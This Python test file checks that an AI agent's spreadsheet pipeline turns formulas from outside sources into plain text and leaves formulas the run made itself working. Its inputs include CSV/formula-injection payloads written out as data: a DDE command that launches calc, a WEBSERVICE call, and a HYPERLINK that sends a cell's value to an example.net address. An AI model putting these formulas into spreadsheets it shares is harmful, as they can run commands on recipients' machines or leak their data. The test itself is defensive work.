"""Outside text stays text in a sheet that a run sends."""

import io

import openpyxl
import pytest

from agent.core.channel import Attachment
from agent.documents.formulas import defuse
from agent.documents.workbook_formulas import defuse_workbook
from agent.sandbox import call, steps
from tests.documents.files import saved, workbook

OUTSIDE = [
    "=1+1",
    "=== Sale ===",
    '=HYPERLINK("https://example.net/?"&B2,"Open")',
    "=_xlfn.WEBSERVICE(A1)",
    "=cmd|' /C calc'!A0",
    "='[other.xlsx]Sheet1'!A1",
    '=IF(A1>1,"a","b")',
    "=A9",
]
OWN = ["=SUM(A1:A3)", "=TODAY()", "=B:B", "=Costs[Amount]", "='My sheet'!$B$2*2", "=A99", "=12.5+3"]


def cells(content):
    return [(cell.value, cell.data_type) for cell in openpyxl.load_workbook(io.BytesIO(content)).active[1]]


def test_a_workbook_keeps_only_formulas_that_calculate_and_did_not_arrive_as_text():
    theirs = workbook(["=12.5+3", "=A9"])
    theirs.active["B1"].data_type = "s"
    received = [
        Attachment("a.csv", "", b'x,"=IF(A1>1,""a"",""b"")",=A999\r\n'),
        Attachment("b.xlsx", "", saved(theirs.save)),
        Attachment("c.xlsx", "", b"PK broken"),
    ]
    got = cells(defuse_workbook(saved(workbook(OUTSIDE + OWN).save), received))
    assert got == [(each, "s") for each in OUTSIDE] + [(each, "f") for each in OWN]


@pytest.mark.parametrize("encoding", ["utf-8", "utf-8-sig", "utf-16", "gbk"])
def test_a_csv_gets_an_apostrophe_before_text_that_would_run_and_keeps_its_numbers(encoding):
    safe = '-5,+1.5e3,"-1.234,50 ¥",-,a=b,"x,=y",名\r\n'.replace("¥", "元")
    got = defuse(Attachment("a.CSV", "", f'=1+1,"=A(""b"")";@x\t-2+3, +cmd\r\n{safe}'.encode(encoding)), [])
    assert got.content == f'\'=1+1,"\'=A(""b"")";\'@x\t\'-2+3,\' +cmd\r\n{safe}'.encode(encoding)


def test_a_sheet_that_a_run_made_is_defused_and_one_that_it_received_goes_back_unchanged(world):
    world.stopped = {"clone"}
    world.services.conversation.post("Go", attachments=[Attachment("in.csv", "text/csv", b"=B7\n")])
    world.tick()
    made = saved(workbook(["=B7", "=B8"]).save)
    world.services.workspaces.of(world.runs()[-1]).write("out.xlsx", made, exposed=False)
    world.stopped, world.claude.script = set(), steps(call("reply", body="Here.", attachments=["in.csv", "out.xlsx"]))
    world.tick()
    theirs, ours = map(world.services.files.read, world.services.conversation.latest()[-1].attachments)
    assert (theirs, cells(ours)) == (b"=B7\n", [("=B7", "s"), ("=B8", "f")])
